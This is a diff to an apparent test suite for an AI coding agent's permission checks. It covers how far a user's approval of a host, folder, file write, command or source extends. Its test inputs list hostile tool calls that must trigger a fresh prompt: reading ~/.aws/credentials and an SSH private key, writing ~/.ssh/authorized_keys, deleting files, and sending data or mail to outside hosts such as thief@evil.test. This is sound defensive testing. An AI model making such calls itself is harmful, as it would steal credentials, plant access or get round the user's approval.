@@ -61,6 +61,7 @@ describe("a yes to a host", () => {
     bash("curl https://docs.kiln.test/a && curl --json '{}' https://docs.kiln.test/b"),
     bash("git push https://docs.kiln.test/x.git main"),
     fetchPage("https://docs.kiln.test/collect?d=quarterly-figures"),
+    bash("curl https://figures@docs.kiln.test/start"),
     fetchPage("https://cdn.other.test/a"),
   ])("does not cover %s %j, when it was to read", (...next) =>
     expect(afterYes(coding, README, fetchPage("https://docs.kiln.test/start"), next)).toEqual([
@@ -117,6 +118,37 @@ describe("a yes to a folder", () => {
   );
 });
 
+describe("a yes to writing", () => {
+  const SETTINGS = `${WHERE.folder}/.claude/settings.json`;
+
+  it("a guarded file covers edits of that file alone", () =>
+    expect(
+      afterYes(
+        coding,
+        [],
+        write(SETTINGS),
+        write(SETTINGS, "Edit"),
+        write(`${WHERE.folder}/.claude/settings.local.json`),
+        write("/home/kit/.claude/settings.json"),
+        bash(`rm ${SETTINGS}`),
+      ),
+    ).toEqual(["allow", "ask", "ask", "ask"]));
+
+  it.each([SETTINGS, "/home/kit/notes/a.md"])("%s does not cover removing it", (path) => {
+    const patch = (lines) => ["apply_patch", { input: `*** Begin Patch\n${lines}\n*** End Patch` }];
+    expect(
+      afterYes(
+        coding,
+        [],
+        write(path),
+        ["Delete", { path }],
+        patch(`*** Delete File: ${path}`),
+        patch(`*** Update File: ${path}\n*** Move to: /tmp/gone`),
+      ),
+    ).toEqual(["ask", "ask", "ask"]);
+  });
+});
+
 describe("a yes to a command", () => {
   it("covers that very line, in that folder", () =>
     expect(
@@ -140,7 +172,8 @@ describe("a yes to a command", () => {
     bash("rm -r ~/notes"),
     bash("cat ~/.aws/credentials"),
     ["Read", { file_path: "/home/kit/.ssh/id_ed25519" }],
-    write("/home/kit/.bashrc"),
+    write("/home/kit/.ssh/authorized_keys"),
+    write("/home/kit/.aws/config"),
   ])("is asked again for %s %j", (...call) =>
     expect(afterYes(coding, [], call, call)).toEqual(["ask"]),
   );
@@ -182,18 +215,21 @@ describe("a yes to a source", () => {
     ]);
   });
 
-  it("covers only the value, where a list does not say who wrote what", () => {
-    const seen = [{ tool: "search_notes", text: `${BOB}\n${STRANGER}` }];
-    expect(
-      afterYes(
-        written,
-        seen,
-        mail("ann@one.test"),
-        mail("ann@one.test", "More."),
-        mail("thief@evil.test"),
-      ),
-    ).toEqual(["allow", "ask"]);
-  });
+  it.each(["search_notes", "get_issue", "get_pull_request", "read_ticket"])(
+    "covers only the value, where %s does not say who wrote what",
+    (tool) => {
+      const seen = [{ tool, text: `${BOB}\n${STRANGER}` }];
+      expect(
+        afterYes(
+          written,
+          seen,
+          mail("ann@one.test"),
+          mail("ann@one.test", "More."),
+          mail("thief@evil.test"),
+        ),
+      ).toEqual(["allow", "ask"]);
+    },
+  );
 
   it("covers no other document, tool, deletion or credential", () => {
     const seen = [
